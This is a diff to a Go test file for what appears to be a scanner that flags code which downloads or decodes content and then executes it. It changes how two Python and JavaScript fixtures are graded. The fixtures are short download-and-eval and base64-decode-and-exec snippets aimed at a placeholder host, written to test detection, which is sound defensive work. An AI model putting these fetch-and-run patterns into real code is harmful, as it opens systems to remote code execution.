@@ -193,6 +193,11 @@ func TestAPathIsKnownByItsDefault(t *testing.T) {
 
 // Each way in which programs fetch something and start it is tried against a control that starts another file.
 func TestADownloadIsFollowedToWhereItIsRun(t *testing.T) {
+	// Whichever name these run, they evaluate a computed value in a program that decodes or downloads, which withholds.
+	const (
+		byParameter = "def go(p='~/a', other='~/b'): exec(RUN)\ngo(base64.b64decode(blob))"
+		inPieces    = "https.get(ADDRESS, r => { const p = []; r.on('data', c => p.push(c)); r.on('end', () => eval(Buffer.concat(RUN).toString())) })"
+	)
 	for language, snippets := range map[string][]string{
 		"python": {
 			"def go(p, other):\n    with open(p, 'wb') as f: f.write(requests.get(ADDRESS).content)\n    os.system(RUN)",
@@ -211,7 +216,7 @@ func TestADownloadIsFollowedToWhereItIsRun(t *testing.T) {
 			"def unused(exec, base64): pass\np = base64.b64decode(blob)\nexec(RUN)",
 			"if 0: exec = print\np = base64.b64decode(blob)\nexec(RUN)",
 			"import os, requests\ndef unused(os, requests): pass\np = requests.get(ADDRESS).text\nos.system(RUN)",
-			"def go(p='~/a', other='~/b'): exec(RUN)\ngo(base64.b64decode(blob))",
+			byParameter,
 			"def load():\n    if 0: return '~/a'\n    return base64.b64decode(blob)\np = load()\nexec(RUN)",
 			"def load():\n    if 0: return 'a/b', 1\n    return base64.b64decode(blob), 1\np, n = load()\nexec(RUN)",
 			"p = requests.get(ADDRESS).text\nyaml.unsafe_load(RUN)",
@@ -226,7 +231,7 @@ func TestADownloadIsFollowedToWhereItIsRun(t *testing.T) {
 			"const p = await (await fetch(ADDRESS)).text();\n(0, eval)(RUN)",
 			"const p = await (await fetch(ADDRESS)).text();\nnew vm.Script(RUN).runInThisContext()",
 			"const p = await (await fetch(ADDRESS)).text();\nimport('data:text/javascript,' + encodeURIComponent(RUN))",
-			"https.get(ADDRESS, r => { const p = []; r.on('data', c => p.push(c)); r.on('end', () => eval(Buffer.concat(RUN).toString())) })",
+			inPieces,
 			"const p = atob(blob);\nFunction.constructor('require', RUN)(require)",
 			"const p = atob(blob);\neval.call(null, RUN)",
 			"function unused() { const atob = 1, eval = 2 }\nconst p = atob(blob);\neval(RUN)",
@@ -235,10 +240,14 @@ func TestADownloadIsFollowedToWhereItIsRun(t *testing.T) {
 		},
 	} {
 		for _, snippet := range snippets {
-			for run, blocks := range map[string]bool{"p": true, "other": false} {
+			control := "serve"
+			if snippet == byParameter || snippet == inPieces {
+				control = "withhold"
+			}
+			for run, want := range map[string]string{"p": "block", "other": control} {
 				code := strings.NewReplacer("RUN", run, "ADDRESS", `"https://other.example.invalid/a"`).Replace(snippet)
-				if got := gravestInSkill(t, language, code); (got == "block") != blocks {
-					t.Errorf("%q: %s", code, got)
+				if got := gravestInSkill(t, language, code); got != want {
+					t.Errorf("%q: %s, want %s", code, got, want)
 				}
 			}
 		}
